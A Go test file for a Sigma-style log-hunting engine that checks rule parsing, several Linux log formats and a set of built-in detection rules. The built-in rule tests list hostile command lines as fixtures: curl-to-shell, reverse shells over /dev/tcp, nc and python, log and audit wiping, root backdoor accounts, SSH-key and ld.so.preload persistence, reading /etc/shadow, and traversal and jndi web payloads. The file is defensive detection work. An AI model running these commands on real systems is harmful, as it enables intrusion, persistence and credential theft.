package sigma

import (
	"bytes"
	"compress/gzip"
	"errors"
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/google/go-cmp/cmp"
	"golang.org/x/text/encoding/unicode"

	"glovebox/engines/iocs"
)

var modified = time.Date(2026, 1, 10, 0, 0, 0, 0, time.UTC)

func hunt(t testing.TB, h Hunt, name, log string) (matches []Match) {
	t.Helper()
	h.Found = func(m Match) { matches = append(matches, m) }
	if err := h.Log(t.Context(), strings.NewReader(log), name, modified); err != nil {
		t.Fatal(err)
	}
	return matches
}

func load(source, detection string) *Rules {
	var r Rules
	_ = r.AddFile(strings.NewReader("title: T\nauthor: A\nlogsource: {"+source+"}\ndetection: {"+detection+"}"), "t.yml")
	return &r
}

func TestTheSpecification(t *testing.T) {
	const event = `{"Image": "/usr/bin/Tool", "CommandLine": "tool /v a*b c\\d eGhlbGxvIHdvcmxk aABpAA==", "User": "root", "Owner": "root", "Ip": "10.1.2.3", "Port": 443, "Empty": "", "List": ["x", "y"]}`
	for detection, want := range map[string]bool{
		`s: {Image: /USR/bin/tool}`: true, `s: {Image: /usr/bin}`: false, `s: {Image|cased: /usr/bin/tool}`: false,
		`s: {Image|endswith: [/x, /tool]}`: true, `s: {Image|startswith: /bin}`: false, `s: {Image: '/u*/b?n/*'}`: true, `s: {Image: '/u*/b?/*'}`: false,
		`s: {CommandLine|contains|all: [tool, /v]}`: true, `s: {CommandLine|contains|all: [tool, /w]}`: false,
		`s: {CommandLine|contains: 'a\*b'}`: true, `s: {CommandLine|contains: 'v\*b'}`: false, `s: {CommandLine|contains: 'c\d'}`: true, `s: {CommandLine|contains: 'c\\d'}`: true,
		`s: {Image|re: 'Tool$'}`: true, `s: {Image|re: 'tool$'}`: false, `s: {Image|re|i: 'tool$'}`: true,
		`s: {Ip|cidr: 10.0.0.0/8}`: true, `s: {Ip|cidr: 10.0.0.0/16}`: false,
		`s: {Port: 443}`: true, `s: {Port|gte: 443}`: true, `s: {Port|lt: 443}`: false, `s: {Port|neq: 443}`: false,
		`s: {Gone: null}`: true, `s: {User: null}`: false, `s: {Empty: ''}`: true, `s: {Gone: '*'}`: false, `s: {Gone|exists: false}`: true, `s: {User|exists: true}`: true,
		`s: {User|fieldref: Owner}`: true, `s: {User|fieldref: Image}`: false, `s: {List: y}`: true,
		`s: {CommandLine|base64offset|contains: hello world}`: true, `s: {CommandLine|base64|contains: hello world}`: false,
		`s: {CommandLine|wide|base64|contains: hi}`: true, `s: {CommandLine|windash|contains: ' -v '}`: true,
		`s: [nothing, 'BIN/t*l']`: true, `s: {'|all': [tool, nothing]}`: false, `s: [{User: x}, {Port: 443}]`: true,
		`a: {User: root}, b: {User: x}, condition: a or b and b`: true, `a: {User: root}, b: {User: x}, condition: (a or b) and b`: false,
		`a: {User: root}, b: {User: x}, condition: not b AND a`: true, `a: {User: root}, b: {User: x}, condition: [b, a]`: true,
		`a1: {User: root}, a2: {User: x}, condition: 1 of a*`: true, `a1: {User: root}, a2: {User: x}, condition: all of a*`: false,
		`a: {User: root}, _b: {User: x}, condition: all of them`: true,
	} {
		if !strings.Contains(detection, "condition") {
			detection += ", condition: s"
		}
		rules := load("product: linux, category: process_creation", detection)
		if got := hunt(t, Hunt{Rules: rules}, "e.jsonl", event); rules.Len() != 1 || (len(got) == 1) != want {
			t.Errorf("%s: %d matches, %+v", detection, len(got), rules.Unsupported)
		}
	}
}

func TestWhatIsUnsupportedIsNamedAndNotLoaded(t *testing.T) {
	for detection, want := range map[string]string{
		`s: {A|expand: '%x%'}, condition: s`:         `"expand"`,
		`s: {A|re|contains: x}, condition: s`:        `"contains"`,
		`s: {A|re: '(?<=x)y'}, condition: s`:         "A|re",
		`s: {A: x}, condition: s | count() > 5`:      "aggregation",
		`s: {A: x}, timeframe: 5m, condition: s`:     "aggregation",
		`s: {A: x}, condition: s and not t`:          `named "t"`,
		`s: {A: x}, condition: 2 of s*`:              "not supported",
		`s: {A: x}, condition: (s`:                   "bracket",
		`s: {A: x}`:                                  "no condition",
		`s: {A: []}, condition: s`:                   "no value",
		`s: {A|base64: 'a*b'}, condition: s`:         "wildcard",
		`s: {A: x}, u: {B: {C: d}}, condition: s`:    "plain values",
		`s: {A|cidr: 10.0.0.0/99}, condition: s`:     "cidr",
		`s: {A: x}, condition: s}, broken: [, a: {b`: "yaml",
	} {
		if rules := load("product: linux", detection); rules.Len() != 0 || len(rules.Unsupported) != 1 || !strings.Contains(rules.Unsupported[0].Reason, want) {
			t.Errorf("%s: got %+v", detection, rules.Unsupported)
		}
	}
}

const auditLog = `node=a type=SYSCALL msg=audit(1767225600.123:1): arch=c000003e syscall=59 ppid=1 pid=10 uid=33 comm="nginx" exe="/usr/sbin/nginx" key=(null)
node=a type=EXECVE msg=audit(1767225600.123:1): argc=1 a0="nginx"
node=a type=EOE msg=audit(1767225600.123:1):
type=SYSCALL msg=audit(1767225601.000:2): arch=c000003e syscall=59 ppid=10 pid=11 uid=33 comm="sh" exe="/usr/bin/dash" key="exec"` + "\x1d" + `SYSCALL=execve UID="www-data"
type=SYSCALL msg=audit(1767225602.000:3): arch=c00000b7 syscall=203 ppid=11 pid=12 uid=0 exe="/usr/bin/curl"
type=EXECVE msg=audit(1767225601.000:2): argc=3 a0="sh" a1="-c" a2_len=8 a2[0]=6563686F a2[1]=20686921
type=SOCKADDR msg=audit(1767225602.000:3): saddr=020001BBC633642A0000000000000000
type=CWD msg=audit(1767225601.000:2): cwd="/srv"
type=PATH msg=audit(1767225601.000:2): item=0 name="x.php" nametype=CREATE
type=USER_CMD msg=audit(1767225603.000:4): pid=5 msg='cwd="/" cmd=6C73202D6C res=success'
`

func TestLogFormats(t *testing.T) {
	time.Local = time.UTC
	const process = "category: process_creation"
	for _, tt := range []struct{ name, log, source, selection, want string }{
		{"audit.log", auditLog, process, `{Image|endswith: /dash, CommandLine: sh -c echo hi!, ParentImage|endswith: nginx, User: www-data, CurrentDirectory: /srv}`, "6 2026-01-01T00:00:01Z"},
		{"audit.log", auditLog, "service: auditd", `{type: SYSCALL, SYSCALL: connect}`, "5 2026-01-01T00:00:02Z"},
		{"audit.log", auditLog, "service: auditd", `{key: exec}`, "4 2026-01-01T00:00:01Z"},
		{"audit.log", auditLog, "service: auditd", `{cmd: ls -l, res: success}`, "10 2026-01-01T00:00:03Z"},
		{"audit.log", auditLog, "category: network_connection", `{DestinationIp: 198.51.100.42, DestinationPort: 443}`, "5 2026-01-01T00:00:02Z"},
		{"audit.log", auditLog, "category: file_event", `{TargetFilename: /srv/x.php}`, "6 2026-01-01T00:00:01Z"},
		{"audit.log", auditLog, "product: linux", `[echo hi]`, "6 2026-01-01T00:00:01Z"},
		{"auth.log", "Dec 31 23:00:00 h su: bad\nDec 31 23:59:00 h sshd[1]: bad", "service: sshd", `[bad]`, "2 2025-12-31T23:59:00Z"},
		{"auth.log", "2026-01-02T03:04:05.6+01:00 h sudo:  ana : PWD=/ ; USER=root ; COMMAND=/usr/bin/id -u", process, `{Image: /usr/bin/id, User: root}`, "1 2026-01-02T02:04:05Z"},
		{"syslog", "Jan  2 03:04:05 h CRON[7]: (root) CMD (a | b -x)", process, `{Image|endswith: /b}`, "1 2026-01-02T03:04:05Z"},
		{"j.json", `{"__REALTIME_TIMESTAMP":"1767225600000000","SYSLOG_IDENTIFIER":"sshd","MESSAGE":[98,97,100,27]}`, "service: sshd", `[bad]`, "1 2026-01-01T00:00:00Z"},
		{"ecs.json", `{"@timestamp":"2026-01-01T00:00:00Z","process":{"command_line":"a \u003e b"}}`, process, `{CommandLine: a > b}`, "1 2026-01-01T00:00:00Z"},
		{"access.log", `::1 - - [01/Jan/2026:01:00:00 +0100] "GET /a.php?q=%2Fetc HTTP/1.1" 200 5 "-" "x \"y\""`, "category: webserver",
			`{cs-method: GET, cs-uri-stem: /a.php, cs-uri-query: q=/etc, sc-status: 200, c-ip: '::1', cs-user-agent|startswith: x}`, "1 2026-01-01T00:00:00Z"},
		{".bash_history", "ls\n#1767225600\nsudo A=1 nc -l", process, `{Image|endswith: /nc}`, "3 2026-01-01T00:00:00Z"},
		{".zsh_history", ": 1767225600:0;nc -l", process, `{CommandLine: nc -l}`, "1 2026-01-01T00:00:00Z"},
	} {
		var got []string
		for _, m := range hunt(t, Hunt{Rules: load(tt.source, "s: "+tt.selection+", condition: s")}, tt.name, tt.log) {
			got = append(got, fmt.Sprint(m.Line, " ", m.Time.Format(time.RFC3339)))
		}
		if diff := cmp.Diff([]string{tt.want}, got); diff != "" {
			t.Errorf("%s %s: %s", tt.name, tt.selection, diff)
		}
	}
}

func TestPatternsIndicatorsAndTimeInAnyEncoding(t *testing.T) {
	const log = "2026-01-01T00:00:00Z h a: from 198.51.100.42\r\n2026-01-03T00:00:00Z h a: from 198.51.100.42:22\r\nno time: NEEDLE\r\n2026-01-03T00:00:00Z h a: 198.51.100.420\r\n2026-01-09T00:00:00Z h a: needle"
	var zipped bytes.Buffer
	w := gzip.NewWriter(&zipped)
	_, _ = w.Write([]byte(log))
	w.Close()
	wide, _ := unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(log)
	var list iocs.List
	list.Add("198.51.100[.]42")
	for _, form := range []string{log, "\ufeff" + log, wide, zipped.String()} {
		var got []string
		for _, m := range hunt(t, Hunt{Pattern: "Needle", Indicators: &list, Since: modified.AddDate(0, 0, -8), Until: modified.AddDate(0, 0, -2)}, "x", form) {
			got = append(got, fmt.Sprint(m.Line, " ", m.Rule))
		}
		if diff := cmp.Diff([]string{"2 indicator 198.51.100.42", "3 pattern"}, got); diff != "" {
			t.Error(diff)
		}
	}
	if got := hunt(t, Hunt{Pattern: "echo hi"}, "audit.log", auditLog); len(got) != 1 {
		t.Errorf("an argument in hex gave %+v", got)
	}
	if err := new(Hunt).Log(t.Context(), strings.NewReader("\x07\x00\x00a\x00\x00b\x00"), "wtmp", modified); !errors.Is(err, ErrBinary) {
		t.Errorf("a binary file gave %v", err)
	}
}

// TestBuiltinRules has a line for each rule, and a look-alike that must meet none.
func TestBuiltinRules(t *testing.T) {
	var rules Rules
	if err := rules.AddBuiltin(); err != nil || rules.Unsupported != nil {
		t.Fatal(err, rules.Unsupported)
	}
	run := func(command string) string {
		return fmt.Sprintf(`{"Image": %q, "CommandLine": %q}`, strings.Fields(command)[0], command)
	}
	syslog := func(message string) string { return "Jan  2 03:04:05 h " + message }
	web := func(target, status string) string {
		return `192.0.2.1 - - [01/Jan/2026:01:00:00 +0100] "GET ` + target + ` HTTP/1.1" ` + status + ` 5 "-" "-"`
	}
	pairs := [][2]string{
		{run("curl -s h.example | sh"), run("curl -s h.example | sha256sum")},
		{run("wget h.example -O /tmp/a; chmod +x /tmp/a"), run("wget h.example -O /tmp/a.txt")},
		{run("echo aWQ= | base64 -d | bash"), run("base64 -d a | shasum")},
		{run("bash -i >& /dev/tcp/192.0.2.1/1 0>&1"), run("bash -c echo > /dev/tcp/db/5432")},
		{run("nc 192.0.2.1 1 -e /bin/sh"), run("rsync -e ssh a b")},
		{run("python3 -c s=socket.socket();os.dup2(s)"), run("python3 -c socket.socket().bind(a)")},
		{run("/dev/shm/a"), run("/bin/ls /dev/shm/a")},
		{run("/var/tmp/.a/b"), run("/tmp/.mount_App/run")},
		{run("a -o stratum+tcp://pool.example"), run("chronyc stratum")},
		{`{"ParentImage": "/usr/sbin/php-fpm8.2", "CommandLine": "sh -c whoami"}`, `{"ParentImage": "/usr/sbin/php-fpm8.2", "CommandLine": "sh -c sendmail"}`},
		{run("unset HISTFILE"), run("history 10")},
		{run("shred /var/log/wtmp"), run("last -f /var/log/wtmp")},
		{run("auditctl -e 0"), run("auditctl -l")},
		{run("ufw disable"), run("ufw status")},
		{run("echo ssh-ed25519 A >> .ssh/authorized_keys"), run("wc .ssh/authorized_keys")},
		{run("echo /a.so > /etc/ld.so.preload"), run("ls /etc/ld.so.preload")},
		{run("echo a | crontab -"), run("crontab -l")},
		{run("useradd -o -u 0 a"), run("useradd -u 1000 a")},
		{run("chmod u+s /bin/bash"), run("chmod 755 a.sh")},
		{run("chattr +i /etc/cron.d/a"), run("chattr +i /etc/resolv.conf")},
		{run("/bin/cat /etc/shadow"), run("/bin/ls /etc/shadow")},
		{run("insmod /tmp/a.ko"), run("insmod /lib/modules/a.ko")},
		{syslog("useradd[1]: new user: name=a, UID=0, GID=0"), syslog("useradd[1]: new user: name=a, UID=1000, GID=0")},
		{syslog("usermod[1]: add 'a' to group 'sudo'"), syslog("usermod[1]: add 'a' to group 'audio'")},
		{syslog("sudo: www-data : user NOT in sudoers"), syslog("sudo: ana : user NOT in sudoers")},
		{syslog("sshd[1]: Accepted password for root from 192.0.2.1"), syslog("sshd[1]: Accepted publickey for root from 192.0.2.1")},
		{syslog("kernel: a: module verification failed: signature missing"), syslog("kernel: module loaded")},
		{"type=CONFIG_CHANGE msg=audit(1.0:1): audit_enabled=0 old=1", "type=CONFIG_CHANGE msg=audit(1.0:1): audit_enabled=1 old=0"},
		{web("/a.php?cmd=cat%20x", "200"), web("/a.php?cmd=list", "200")},
		{web("/uploads/a.php", "200"), web("/uploads/a.php", "404")},
		{web("/?f=..%2F..%2Fetc/passwd", "200"), web("/../../etc/passwd", "400")},
		{web("/?a=${jndi:ldap://h.example}", "404"), web("/docs/jndi", "200")},
	}
	var met []string
	for _, pair := range pairs {
		bad, innocent := hunt(t, Hunt{Rules: &rules}, "log", pair[0]), hunt(t, Hunt{Rules: &rules}, "log", pair[1])
		if len(bad) != 1 || len(innocent) != 0 || bad[0].Author == "" || slices.Contains(met, bad[0].ID) {
			t.Errorf("%s: got %+v, and for its look-alike %+v", pair[0], bad, innocent)
			continue
		}
		met = append(met, bad[0].ID)
	}
	if len(met) != rules.Len() {
		t.Errorf("%d of %d rules were met", len(met), rules.Len())
	}
}

func FuzzLog(f *testing.F) {
	var rules Rules
	_ = rules.AddBuiltin()
	h := Hunt{Rules: &rules, Pattern: "x", Found: func(Match) {}}
	for _, seed := range []string{auditLog, `{"a":{"b":[1]}}`, "Jan  2 03:04:05 h sudo: a ; COMMAND=b", `a - - [01/Jan/2026:01:00:00 +0100] "GET / HTTP/1.1" 200 5`} {
		f.Add(seed, false)
	}
	f.Fuzz(func(t *testing.T, log string, history bool) {
		_ = h.Log(t.Context(), strings.NewReader(log), map[bool]string{true: "history"}[history], modified)
	})
}

func FuzzRule(f *testing.F) {
	f.Add(`s: {A|windash|base64offset|contains: ['-a', b]}, t: [x*y], condition: not (s or 1 of t*)`)
	f.Fuzz(func(t *testing.T, detection string) {
		hunt(t, Hunt{Rules: load("product: linux", detection)}, "log", `{"A": "b"}`)
	})
}
